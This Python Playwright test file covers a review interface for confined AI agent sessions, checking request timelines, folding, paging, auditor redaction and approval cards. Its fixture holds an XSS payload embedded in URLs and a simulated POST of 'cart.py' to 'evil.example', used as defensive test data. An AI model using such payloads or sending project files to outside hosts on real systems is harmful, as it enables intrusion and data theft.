"""A confined session's timeline and cards, in a browser."""

import pytest
from axe_playwright_python.sync_playwright import Axe
from playwright.sync_api import expect

DOCUMENT = {"extends": ["coding"]}
HOSTILE = "</span><img/src=x/onerror=alert(1)>"
DOWNLOADS = 150


def request(session, url, method="GET", during=None, **more):
    return session.call("network.request", {"method": method, "url": url, **more}, during=during)


@pytest.fixture(scope="module")
def session(server):
    session = server.session(confined=True, user="ana")
    session.prompt("Install the dependencies and run the tests.")
    request(session, "https://model.example/v1/messages", "POST", service="model")
    install = session.call("Bash", {"command": "npm install"})["id"]
    test = session.call("Bash", {"command": "make test"})["id"]
    for n in range(DOWNLOADS):
        request(
            session, f"https://registry.example/package-{n}", during=install, service="registry"
        )
    for n in range(8):
        session.site = request(session, f"https://cdn.example/{n}/{HOSTILE}", during=install)
    session.leak = request(session, "https://evil.example/in", "POST", test, body="cart.py")
    return session


@pytest.mark.parametrize("width", [1280, 375])
def test_requests_are_under_their_command_and_long_runs_are_folded(sign_in, session, width):
    page = sign_in("reviewer", viewport={"width": width, "height": 900})
    page.goto(f"/sessions/{session.id}")
    expect(page.locator("h1")).to_contain_text("Confined")
    rows = page.locator(".timeline > li")
    expect(rows).to_contain_text(
        ["Opened", "Install the", "model.example", "npm install", "make test"]
    )
    expect(rows.nth(3).locator(".requests > li")).to_contain_text(
        [f"{DOWNLOADS} requests https://registry.example", "Waiting", "7 requests"]
    )
    expect(rows.nth(4).locator(".requests > li")).to_contain_text(["POST https://evil.example/in"])
    assert page.evaluate("document.documentElement.scrollWidth") <= width
    if width == 375:
        return
    assert Axe().run(page).violations_count == 0
    page.get_by_text(f"{DOWNLOADS} requests").click()
    expect(page.locator(".fold li")).to_have_count(DOWNLOADS)
    page.get_by_text("package-2", exact=False).first.click()
    expect(page.locator(".fold .ruling").first).to_contain_text("origin")


def test_a_step_in_a_fold_can_be_linked_to_and_an_auditor_sees_no_address(sign_in, session):
    page = sign_in("reviewer")
    page.goto(f"/sessions/{session.id}/steps/50#step-50")
    expect(page.locator("#step-4 #step-50 .step")).to_contain_text("package-44")
    assert page.request.get(f"/sessions/{session.id}/requests/2/9/detail").status == 404
    page = sign_in("auditor")
    for path in ("", "/requests/6/20/detail"):
        text = page.request.get(f"/sessions/{session.id}{path}").text()
        assert "network.request" in text and "registry.example" not in text


def test_paging_passes_over_no_step_and_keeps_requests_with_their_command(server, sign_in):
    session, page = server.session(confined=True), sign_in("reviewer")
    serving = session.call("Bash", {"command": "make serve"})["id"]
    for n in range(110):
        session.call("TodoWrite", {"n": n})
    request(session, "https://registry.example/late", during=serving, service="registry")
    page.goto(f"/sessions/{session.id}")
    expect(page.locator("#step-2 .requests")).to_contain_text("registry.example/late")
    expect(page.locator("#step-3")).to_have_count(0)
    page.get_by_role("link", name="Earlier").click()
    expect(page.locator("#step-3")).to_be_visible()
    page.get_by_role("link", name="Later").click()
    expect(page.locator("#step-101")).to_be_visible()


def test_a_sites_card_says_what_will_pass_and_one_click_lets_the_install_go_on(sign_in, session):
    page = sign_in("approver")
    site, leak = (
        page.locator(f"#approval-{a['approval_id']}") for a in (session.site, session.leak)
    )
    for words in ("wants to read from https://cdn.example", "every read", "first of 8", HOSTILE):
        expect(site).to_contain_text(words)
    expect(site.get_by_text("Allow for the rest of the session")).to_have_count(0)
    for words in ("wants to send to https://evil.example", "exactly this", "cart.py", "make test"):
        expect(leak).to_contain_text(words)
    expect(leak).not_to_contain_text("registry.example")
    site.get_by_role("button", name="Approve", exact=True).click()
    expect(site).to_contain_text("granted until")
    assert request(session, "https://cdn.example/next")["verdict"] == "allow"
    page.goto("/grants")
    expect(page.locator("tbody")).to_contain_text("https://cdn.example")
    page.get_by_role("button", name="Revoke").click()
    expect(page.get_by_text("No grants are in force")).to_be_visible()
    assert request(session, "https://cdn.example/last")["verdict"] == "ask"
